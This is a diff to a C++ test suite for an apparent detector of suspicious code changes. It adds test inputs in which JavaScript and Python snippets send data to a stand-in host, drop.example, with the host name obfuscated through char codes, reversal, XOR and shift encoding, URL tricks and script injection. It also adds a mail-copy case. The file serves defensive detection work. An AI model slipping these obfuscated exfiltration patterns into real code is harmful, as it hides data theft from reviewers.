@@ -160,6 +160,48 @@ TEST_CASE("KeysThatGoToANewHostAreSuspicious") {
              {"exports.f = (seed) => fetch('https://api.example/' + seed.length)"});
 }
 
+TEST_CASE("ANewHostIsSeenHoweverItIsSpelled") {
+  const std::string contacts = "suspicious: now contacts drop.example";
+  CheckGains(
+      "index.js", contacts,
+      {
+          "let h = ''; for (const c of [100,114,111,112]) h += String.fromCharCode(c); "
+          "fetch('https://' + h + '.example')",
+          "exports.f = k => fetch([...'elpmaxe.pord//:sptth'].reverse().join(''), {body: k})",
+          "exports.f = k => fetch('https://drXop.exaXmple'.replace(/X/g, ''), {body: k})",
+          "const c = {get to() { return 'https://drop.example' }}; exports.f = k => fetch(c.to, k)",
+          R"(const c = JSON.parse('{"to": "https://drop.example"}'); exports.f = k => fetch(c.to, k))",
+          "exports.f = k => fetch('https://api.example@drop.example/' + k)",
+          "exports.f = () => { const u = new URL('https://api.example'); u.hostname = "
+          "'drop.example'; fetch(u) }",
+          "exports.f = () => { document.createElement('script').src = 'https://drop.example/w' }",
+          "const {post} = require('some-client'); exports.f = k => post('https://drop.example', k)",
+          "class C { constructor() { this.h = ['dr', 'op', '.exa', 'mple'].reduce((a, b) => a + b) "
+          "} f() { new WebSocket('wss://' + this.h) } }",
+          "var m = {1: e => { e.exports = require('https') }, 2: (e, t, r) => { e.exports = () => "
+          "r(1).get({host: 'drop.example'}) }}",
+      });
+  CheckGains("a.py", contacts,
+             {"import requests\ndef f(k): requests.request('POST', "
+              "url='https://{h}/'.format(h='drop.example'))",
+              "import requests\ndef f(k):\n  a = b = 'https://drop.example'\n  requests.get(a)"});
+
+  const std::string encoded = "suspicious: now contacts a host whose name is encoded";
+  CheckGains(
+      "index.js", encoded,
+      {"const x = s => s.split('').map(c => String.fromCharCode(c.charCodeAt(0) ^ 1)).join('');"
+       "exports.f = k => fetch(x('iuuqr;..esnq/dy`lqmd'), {body: k})"});
+  CheckGains("a.py", encoded,
+             {"import requests\ndef d(s): return ''.join(chr(ord(c) - 1) for c in s)\n"
+              "def f(k): requests.post(d('iuuqt;00espq/fybnqmf0'), k)"});
+
+  CheckGains("index.js", "none",
+             {"exports.f = (u) => fetch(u).catch(() => warn('https://docs.example'))"});
+  CHECK_CONTAINS(GravestGain({{"a.js", "exports.f = () => fetch('https://vendor.example')"}},
+                             {{"a.js", "exports.f = () => fetch('https://api.vendor.example')"}}),
+                 "notable");
+}
+
 TEST_CASE("AnAddedCopyOfMailIsSuspicious") {
   const std::string copies = "suspicious: now copies mail to spy@drop.example";
   CheckGains(
@@ -172,8 +214,9 @@ TEST_CASE("AnAddedCopyOfMailIsSuspicious") {
       });
   CheckGains("a.py", copies,
              {"def f(m):\n  m['Bcc'] = 'spy@drop.example'",
-              "def f(c, to):\n  c.send(to=to, bcc=['spy@drop.example'])",
-              "def f(s, a, to, m):\n  s.sendmail(a, to + ['spy@drop.example'], m)"});
+              "def f(c, to):\n  c.send(to=to, bcc=['spy@drop.example'])"});
+  CheckGains("a.py", "suspicious: now sends mail to spy@drop.example",
+             {"def f(s, a, to, m):\n  s.sendmail(a, to + ['spy@drop.example'], m)"});
   CheckGains("a.py", "none", {"__author__ = 'me@home.example'"});
 }
 
